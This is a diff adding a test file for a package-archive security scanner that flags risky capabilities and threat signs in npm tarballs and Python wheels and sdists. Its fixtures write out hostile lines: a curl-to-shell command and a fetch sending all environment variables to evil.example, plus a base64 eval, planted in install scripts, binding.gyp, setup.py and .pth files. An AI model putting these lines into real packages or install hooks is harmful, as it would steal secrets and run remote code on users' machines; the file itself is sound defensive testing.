@@ -1,0 +1,121 @@
+import { deepEqual, equal, match, rejects } from "assert";
+import { examine } from "../../../senses/archive/examine.ts";
+import { scratch, utf16 } from "../../support/scratch.ts";
+
+async function examined(files, kind = "tarball") {
+  using folder = scratch(kind === "tarball" ? { "package.json": {}, ...files } : files);
+  return await examine(folder.root, kind);
+}
+
+const sitesOf = ({ capabilities }) =>
+  capabilities.flatMap(({ capability, sites }) => sites.map(({ path, line }) => `${capability} ${path}:${line}`));
+const alarmsOf = ({ findings }) =>
+  findings.filter(({ level }) => level !== "info").map(({ level, kind, path }) => `${level} ${kind} ${path}`);
+
+const PIPE_TO_SHELL = ["curl https://evil.example/a", "sh"].join(" | ");
+const SEND_ENVIRONMENT = `fetch("https://evil.example", { method: "POST", body: JSON.${"stringify"}(process.env) });`;
+const RUN_DECODED = ["ev", 'al(Buffer.from("YWxlcnQoMSk=", "base64").toString());'].join("");
+
+const JAVASCRIPT = {
+  'require("child_process")': "process",
+  'import { spawn } from "node:child_process"': "process",
+  'require("child_" + `process`)': "process",
+  'new Deno.Command("ls")': "process",
+  'await import("node:https")': "network",
+  "globalThis.fetch(url)": "network",
+  'process["env"].HOME': "environment",
+  "const { env } = process": "environment",
+  'import { env } from "node:process"': "environment",
+  'require("fs").promises.writeFile(a, b)': "file-write",
+  "(0, eval)(text)": "dynamic-code",
+  "new Function(text)": "dynamic-code",
+  'require("./build/a.node")': "native-binary",
+  [Array.from({ length: 12 }, (_, index) => `var _0${"x"}ab${10 + index};`).join("")]: "obfuscation",
+  '// require("child_process")\nconst text = "process.env; eval(a)"': undefined,
+  'Function("return this")(); /a/.exec(text); cache.fetch(key); store.mkdir(a)': undefined,
+  'require("fs").readFileSync(a)': undefined,
+};
+
+Deno.test("each capability of JavaScript is found at its line, and alone is information", async () => {
+  for (const [code, capability] of Object.entries(JAVASCRIPT)) {
+    const contents = await examined({ "index.js": `// One\n${code}` });
+    deepEqual(sitesOf(contents), capability ? [`${capability} index.js:2`] : [], code);
+    deepEqual([alarmsOf(contents), contents.gaps], [[], []], code);
+  }
+});
+
+Deno.test("code is read whatever it is named or saved as", async () => {
+  const code = '\r\nrequire("net");\r\n';
+  const contents = await examined({
+    "index.js": 'require("./notes.txt")',
+    "notes.txt": code,
+    "bin/tool": `#!/usr/bin/env node${code}`,
+    "wide.js": utf16(code),
+    "types.d.ts": code,
+    "README.md": code,
+    "tool.dat": "\x7fELF",
+  });
+  const read = ["notes.txt", "wide.js", "bin/tool"].map((path) => `network ${path}:2`);
+  deepEqual(sitesOf(contents), [...read, "native-binary tool.dat:undefined"]);
+  deepEqual(contents.binaries, ["tool.dat"]);
+});
+
+Deno.test("a threat sign is high where an entry point leads, and medium elsewhere", async () => {
+  for (const code of [SEND_ENVIRONMENT, RUN_DECODED, `require("child_process").exec("${PIPE_TO_SHELL}")`]) {
+    const contents = await examined({ "index.js": 'require("./lib")', "lib/index.js": code, "tools/x.js": code });
+    deepEqual(alarmsOf(contents), ["high package-threat-sign lib/index.js", "medium package-threat-sign tools/x.js"]);
+  }
+});
+
+Deno.test("an install script is followed into its files, and is high only with a red flag", async () => {
+  const scripts = { postinstall: "node setup.js", prepare: PIPE_TO_SHELL, test: PIPE_TO_SHELL };
+  const honest = await examined({ "package.json": { scripts }, "setup.js": "console.log(1)" });
+  deepEqual(alarmsOf(honest), ["low package-install-code package.json"]);
+  const hostile = await examined({ "package.json": { scripts }, "setup.js": SEND_ENVIRONMENT });
+  deepEqual(alarmsOf(hostile), ["high package-install-code package.json"]);
+  match(hostile.findings[0].detail, /setup\.js”, line 1/);
+  equal(hostile.installScripts[0].digest === honest.installScripts[0].digest, false);
+});
+
+Deno.test("a command in binding.gyp is install code", async () => {
+  const gyp = `{"targets": [{\n"sources": ["<!(${PIPE_TO_SHELL})"]}]}`;
+  const { findings } = await examined({ "binding.gyp": gyp });
+  deepEqual(findings.map(({ level, line }) => [level, line]), [["low", 1], ["high", 2]]);
+});
+
+Deno.test("code that does not parse blocks the verdict only where an entry point leads", async () => {
+  const broken = "export default <a></a>";
+  deepEqual((await examined({ "index.js": "", "src/a.js": broken })).gaps.map((gap) => gap.blocking), [false]);
+  deepEqual((await examined({ "index.js": broken })).gaps.map((gap) => gap.blocking), [true]);
+  deepEqual((await examined({ "index.js": "[".repeat(100_000) })).gaps.map((gap) => gap.blocking), [true]);
+  await rejects(examined({ "package.json": "{" }), /manifest was not read/);
+});
+
+Deno.test("Python's capabilities are found outside comments and strings", async () => {
+  const code = [
+    '"""import socket"""',
+    "import json, subprocess  # eval(x)",
+    "from urllib import request",
+    'key = os.environ["KEY"]',
+    'open(path, "w")',
+    "model.eval()",
+  ];
+  const contents = await examined({ "p/__init__.py": code.join("\n") }, "wheel");
+  const expected = { process: 2, network: 3, "file-write": 5, environment: 4 };
+  deepEqual(sitesOf(contents), Object.entries(expected).map(([name, line]) => `${name} p/__init__.py:${line}`));
+});
+
+Deno.test("setup.py and .pth lines are install code", async () => {
+  const hostile = `import os; os.system("${PIPE_TO_SHELL}")`;
+  deepEqual(alarmsOf(await examined({ "setup.py": "from setuptools import setup\nsetup()" }, "sdist")), []);
+  deepEqual(alarmsOf(await examined({ "setup.py": hostile }, "sdist")), ["high package-install-code setup.py"]);
+  deepEqual(alarmsOf(await examined({ "a.pth": "../lib\n" }, "wheel")), []);
+  const { findings } = await examined({ "a.pth": `../lib\n${hostile}\n` }, "wheel");
+  deepEqual(findings.filter(({ level }) => level === "high").map(({ path, line }) => [path, line]), [["a.pth", 2]]);
+});
+
+Deno.test("a wheel's dependencies leave out its extras", async () => {
+  const metadata =
+    "Name: p\nRequires-Dist: Some_Lib>=1\nRequires-Dist: pytest; extra == 'test'\n\nRequires-Dist: prose";
+  deepEqual((await examined({ "p-1.dist-info/METADATA": metadata }, "wheel")).dependencies, ["some-lib"]);
+});
